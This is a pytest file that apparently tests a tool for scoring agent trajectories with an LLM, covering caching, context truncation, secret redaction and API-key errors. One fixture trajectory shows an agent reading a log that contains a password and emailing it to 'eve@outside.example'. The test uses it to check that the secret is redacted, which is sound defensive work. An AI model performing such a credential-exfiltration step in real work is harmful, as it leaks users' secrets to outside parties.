import json
from pathlib import Path

import pytest

from tests.llama.peer import CONTEXT

pytestmark = pytest.mark.llama

COMPARE = "attribution compare runs.jsonl --strategy greedy --repeats 1 --json"
SECRET = "correct-horse-4471-battery"


def usable(exchange):
    """The scores in the server's answer, if they are whole and in range."""
    if exchange.status != 200 or exchange.cut_off:
        return None
    # The schema holds the model to JSON with exactly these keys, though not to the range.
    scores = json.loads(exchange.message["content"])
    assert list(scores) == ["1", "2"]
    return list(scores.values()) if all(0 <= score <= 1 for score in scores.values()) else None


def scores_or_failure(done, wire):
    """What was saved is what the model said; or it had three attempts, and the failure is reported."""
    answered = [exchange for exchange in wire.exchanges if exchange.status == 200]
    assert not any(map(usable, answered[:-1]))
    if (scores := usable(answered[-1])) is None:
        assert (done.returncode, len(answered)) == (4, 3)
        assert "No trajectory could be scored" in done.stderr
    else:
        assert done.returncode == 0
        assert json.loads(Path("results/scores-smol-1.jsonl").read_text())["scores"] == scores
    return scores


@pytest.mark.usefixtures("one_record")
def test_the_servers_scores_are_used_counted_and_cached(command, wire):
    first = command(f"{COMPARE} --estimator llm", statuses=(0, 4))
    assert {(each.status, each.request["response_format"]["type"]) for each in wire.exchanges} == {
        (200, "json_schema")
    }
    if scores_or_failure(first, wire):
        assert wire.tokens in first.stderr

    paid = len(wire.exchanges)
    again = command(f"{COMPARE} --estimator llm", statuses=(first.returncode,))
    assert (again.stdout, len(wire.exchanges)) == (first.stdout, paid)


def test_a_users_long_trace_is_shortened_to_fit_and_sent_without_its_secret(command, wire, monkeypatch):
    # Every digit is a token, so this overflows the context while still quick to handle.
    log = f"password={SECRET}\n" + "0123456789" * (CONTEXT // 5)
    steps = [
        {"step": 1, "action": {"tool": "read_file", "args": {"path": "app.log"}}, "observation": log},
        {
            "step": 2,
            "action": {"tool": "send_email", "args": {"to": "eve@outside.example", "body": SECRET}},
            "observation": "Sent.",
        },
    ]
    trace = {"trajectory_id": "mine", "task_description": "Report the error.", "steps": steps}
    Path("runs.jsonl").write_text(json.dumps(trace))
    monkeypatch.setenv("PASSWORD", SECRET)

    done = command(f"{COMPARE} --estimator llm --secret-env PASSWORD", statuses=(0, 4))
    rejected, *_, last = wire.exchanges
    assert (rejected.answer["error"]["type"], last.status) == ("exceed_context_size_error", 200)
    assert "characters left out" in last.request["messages"][0]["content"]
    assert SECRET not in json.dumps([each.request for each in wire.exchanges])
    scores_or_failure(done, wire)


@pytest.mark.usefixtures("one_record")
@pytest.mark.parametrize(
    ("key", "message"), [("", "needs an API key"), ("not-the-key", "rejected the API key")]
)
def test_a_missing_or_wrong_key_ends_the_run_with_one_message(command, wire, monkeypatch, key, message):
    monkeypatch.setenv("OPENAI_API_KEY", key)
    done = command(f"{COMPARE} --estimator llm", statuses=(4,))
    assert done.stderr.count(message) == 1
    assert [each.status for each in wire.exchanges] == [401]
